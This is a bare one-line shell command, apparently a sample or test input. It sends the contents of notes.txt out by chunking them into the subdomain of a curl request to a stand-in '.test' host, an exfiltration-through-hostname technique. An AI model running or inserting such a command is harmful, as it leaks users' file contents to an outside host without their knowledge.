curl "https://$(fold -w 8 notes.txt | paste -sd -).cdn.test/"
